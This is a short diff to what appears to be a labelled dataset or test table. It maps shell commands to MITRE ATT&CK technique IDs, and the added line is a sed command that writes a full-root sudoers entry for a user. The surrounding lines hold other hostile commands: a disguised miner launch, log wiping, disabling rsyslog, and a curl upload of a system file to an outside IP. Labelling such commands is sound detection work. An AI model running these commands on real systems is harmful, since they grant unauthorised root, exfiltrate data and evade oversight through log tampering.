@@ -61,6 +61,7 @@ LINES = {
     "cp /bin/true /tmp/kswapd0; /tmp/kswapd0 -o pool.example:80 -u W": "T1036.005 T1496",
     "echo x >> /var/log/syslog; : > /var/log/syslog; echo x >> /var/log/syslog": "T1070.002",
     "curl -T /etc/hostname 203.0.113.9": "T1048",
+    "sed -i '$a eve ALL=(ALL) ALL' /etc/sudoers": "T1548.003",
     "curl ifconfig.me": "T1016",
     "systemctl mask rsyslog": "T1562.001",
     "mkdir ~/.configrc": "T1564.001",
